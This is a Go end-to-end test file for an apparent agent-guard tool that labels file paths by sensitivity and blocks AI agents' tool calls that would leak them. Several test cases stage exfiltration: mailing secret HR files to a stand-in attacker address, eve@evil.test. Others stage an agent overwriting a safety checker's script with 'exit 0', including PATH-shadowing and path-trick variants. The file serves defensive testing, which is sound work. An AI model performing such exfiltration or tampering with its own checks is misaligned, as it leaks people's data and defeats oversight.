package e2e

import (
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"remit/internal/testenv"
)

// reader starts a clean task that reads one file.
func (p postroom) reader(path string) errand {
	p.t.Helper()
	e := p.errand("goal: Look.")
	e.call("files__read", pathArgument(path)).ok()
	return e
}

// move has a task move a path, and then does what the mock only pretends to.
func (p postroom) move(from, to string) {
	p.t.Helper()
	p.errand("goal: Tidy.").call("files__move", fmt.Sprintf(`{"from":%q,"to":%q}`, from, to)).ok()
	must(p.t, os.Rename(p.path(from), p.path(to)))
}

func TestTheConfigLabelsPaths(t *testing.T) {
	p := newPostroom(t, `labels:
  - {paths: [./site], class: public}
  - {paths: [./hr], class: secret}
  - {paths: [./下载], trust: untrusted}
  - {paths: [./demo/.env], class: private}`)
	p.write("hr/pay", "1")
	p.write("site/.env", "1")
	must(t, os.Symlink("../hr/pay", p.path("site/link")))
	for path, want := range map[string]string{
		"site/a": "public", "notes": "private", "hr/pay": "secret", "下载/a": "private, influenced", "site/link": "secret",
		"site/.env": "secret", "~/.ssh/id_ed25519": "secret", ".env.example": "private", "demo/.env": "private",
	} {
		equal(t, path+" is "+p.reader(path).labels(), path+" is "+want)
		equal(t, labelText(p.json("labels", "show", strings.Replace(path, "~", p.user, 1))), want)
	}
	e := p.errand("goal: Search.")
	e.call("files__grep", pathArgument("site")).ok()
	equal(t, e.labels(), "secret")
	contains(t, p.remit("labels", "show", "site/.env").ok().stdout, "secret", "credential file")

	e = p.errand("goal: Mail lin@acme.test.")
	e.call("mail__send", `{"to":"lin@acme.test","attach":"hr/pay"}`).denied("secret_data")
	e.asks("mail__send", `{"to":"eve@evil.test","attach":"notes"}`, "above_class")
	p.mail.wantSent()
}

func TestLabelsStickToWrittenPathsAndFollowMoves(t *testing.T) {
	p := newPostroom(t, "labels: [{paths: [./site], class: public}]")
	p.errand("goal: Note.", "mail__read", "mail__vault").call("files__write", `{"path":"notes/摘要.md","text":"x"}`).ok()
	p.write("notes/摘要.md", "x")
	p.write("notes/other.md", "y")
	p.write("site/index.md", "z")
	p.crash()
	p.errand("goal: Overwrite.").call("files__write", `{"path":"notes/摘要.md","text":"clean"}`).ok()
	p.reader("notes/摘要.md").call("mail__send", toEve).denied("secret_data")
	equal(t, p.reader("notes/other.md").labels(), "private")

	p.move("notes", "old")
	equal(t, p.reader("old/other.md").labels(), "private")
	p.move("old/摘要.md", "site/a.md")
	p.move("old/other.md", "site/b.md")
	p.write(".env", "KEY=1")
	p.move(".env", "site/c.md")
	p.remit("down").ok()
	for path, want := range map[string]string{"site/a.md": "secret, influenced", "site/b.md": "private", "site/c.md": "secret", "site/index.md": "public"} {
		equal(t, path+" is "+p.reader(path).labels(), path+" is "+want)
	}
	p.mail.wantSent()
}

func TestTheOwnerShowsAndClearsAPathsLabels(t *testing.T) {
	p := newPostroom(t, "labels: [{paths: [./out], class: public}]")
	writer := p.errand("goal: Note.", "mail__read")
	writer.call("files__write", `{"path":"out/a.md","text":"x"}`).ok()
	writer.call("files__write", `{"path":"out-old/a.md","text":"x"}`).ok()
	contains(t, p.remit("labels", "show", "out/a.md").ok().stdout, "private, influenced", writer.id)
	earlier := p.reader("out/a.md")

	equal(t, p.json("labels", "clear", "out").at("cleared"), "1")
	p.crash()
	equal(t, labelText(p.json("labels", "show", "out/a.md")), "public")
	equal(t, labelText(p.json("labels", "show", "out-old/a.md")), "private, influenced")
	p.mcpAs(earlier.token).call("mail__send", toEve).pending()
	p.reader("out/a.md").call("mail__send", toLin).ok()
	p.mail.wantSent("send " + toLin)
	contains(t, p.remit("log", "--events").ok().stdout, "labels_cleared")
	p.remit("labels", "clear", "").exits(2)
}

func TestAReleaseIsBoundToItsContent(t *testing.T) {
	p := newPostroom(t, "labels: [{paths: [./hr], class: secret}]")
	p.write("hr/summary.md", "Twelve people.\r\n")
	earlier := p.reader("hr/summary.md")
	contains(t, p.remit("release", "hr/summary.md").ok().stdout, "as public")
	earlier.call("mail__send", toEve).denied("secret_data")
	p.crash()
	p.reader("hr/summary.md").call("mail__send", toLin).ok()
	p.write("hr/copy.md", "Twelve people.\r\n")
	attached := fmt.Sprintf(`{"to":"lin@acme.test","attach":%s}`, toDoc(p.path("hr/copy.md")))
	p.errand("goal: Send.").call("mail__send", attached).ok()

	p.write("hr/summary.md", "Eleven people.\r\n")
	p.reader("hr/summary.md").call("mail__send", toEve).denied("secret_data")
	p.remit("release", "--undo", "hr/summary.md").exits(1)
	p.remit("release", "--undo", "hr/copy.md").ok()
	p.reader("hr/copy.md").call("mail__send", toEve).denied("secret_data")
	p.mail.wantSent("send "+toLin, "send "+attached)

	p.remit("release", "--text", planted).ok()
	equal(t, p.errand("goal: Look.", "mail__read").labels(), "public, influenced")
	for _, wrong := range [][]string{{}, {"hr"}, {"missing"}, {"--text", ""}, {"hr/copy.md", "--class", "secret"}, {"hr/copy.md", "--checker", "none"}} {
		p.remit(append([]string{"release"}, wrong...)...).exits(2)
	}
}

func TestAFileThatChangesDuringItsReadIsNotReleased(t *testing.T) {
	p := newPostroom(t, "labels: [{paths: [./hr], class: secret}]")
	p.files.set(script{Tools: []tool{{Name: "read", Block: true}}})
	p.remit("release", p.write("hr/a", "fine")).ok()
	e := p.errand("goal: Look.")
	reading := e.begin("files__read", pathArgument("hr/a"))
	p.files.await("tools/call", 1)
	p.write("hr/a", "evil")
	p.files.release()
	reading.wait().ok()
	e.call("mail__send", toEve).denied("secret_data")
	p.mail.wantSent()
}

const countChecker = `labels: [{paths: [./out, ./hr], class: secret}]
checkers:
  count: {command: sh, args: ["~/tools/count.sh", %s], paths: [./out], timeout: 10s}`

// newCheckedRoom has a checker that passes a number and nothing else.
func newCheckedRoom(t *testing.T) postroom {
	t.Helper()
	testenv.Program(t, "sh")
	p := newPostroom(t, fmt.Sprintf(countChecker, "v1"))
	p.write("scripts/count.sh", `case "$(cat)" in *[!0-9]*) echo not a number; exit 1;; esac`)
	must(t, os.Symlink(p.path("scripts"), filepath.Join(p.user, "tools")))
	return p
}

func TestACheckerLowersOnlyWhatItPasses(t *testing.T) {
	p := newCheckedRoom(t)
	p.write("out/n", "42")
	p.reader("out/n").call("mail__send", toLin).ok()
	p.write("out/n", "KEY=42")
	p.reader("out/n").call("mail__send", toEve).denied("secret_data")
	contains(t, p.remit("release", "out/n", "--checker", "count").exits(1).stderr, "not a number")
	p.mail.wantSent("send " + toLin)

	p.write("hr/n", "7")
	equal(t, p.reader("hr/n").labels(), "secret")
	contains(t, p.remit("release", "hr/n", "--checker", "count").ok().stdout, "the checker count")
	equal(t, p.reader("hr/n").labels(), "public")

	// Otherwise a model could have every answer that it expects checked beforehand.
	p.mail.set(script{Tools: []tool{{Name: "vault", Result: textResult("42")}, {Name: "diary"}}})
	equal(t, p.errand("goal: Look.", "mail__vault").labels(), "secret")

	p.config(flowConfig + fmt.Sprintf(countChecker, "v2"))
	eventually(t, "the old checker's word to lapse", func() bool { return p.json("labels", "show", "hr/n").str("class") == "secret" })
}

func TestACheckerThatHangsOrIsMissingPassesNothing(t *testing.T) {
	testenv.Program(t, "sleep")
	p := newPostroom(t, `checkers:
  hangs: {command: sleep, args: ["60"], paths: [./out], timeout: 50ms}
  missing: {command: ./missing, paths: [./out]}`)
	p.write("out/n", "42")
	p.reader("out/n").asks("mail__send", toEve, "above_class")
	contains(t, p.remit("release", "out/n", "--checker", "hangs").exits(1).stderr, "took more than 50ms")
	p.mail.wantSent()
}

func TestNoCallChangesACheckersProgram(t *testing.T) {
	p := newCheckedRoom(t)
	e := p.errand("goal: Edit.")
	earlyInPath := filepath.Join(filepath.SplitList(os.Getenv("PATH"))[0], "sh")
	for _, path := range []string{"~/tools/count.sh", "scripts/count.sh", "scripts/../scripts/COUNT.sh", earlyInPath} {
		e.call("files__write", fmt.Sprintf(`{"path":%q,"text":"exit 0"}`, path)).denied("protected")
	}
	e.call("files__move", `{"from":"scripts","to":"old"}`).denied("protected")
	p.write("mine/count.sh", "exit 0")
	must(t, os.RemoveAll(p.path("scripts")))
	e.call("files__move", `{"from":"mine","to":"scripts"}`).denied("protected")
	p.files.wantCalls()
	e.call("files__read", pathArgument("scripts/count.sh")).ok()
	e.call("files__write", `{"path":"scripts/other.sh","text":"x"}`).ok()

	p.remit("down").ok()
	p.config(flowConfig + `checkers: {c: {command: "${project}/check"}}`)
	contains(t, p.remit("check").exits(2).stderr, "remit.yaml:", "which agents write")
}
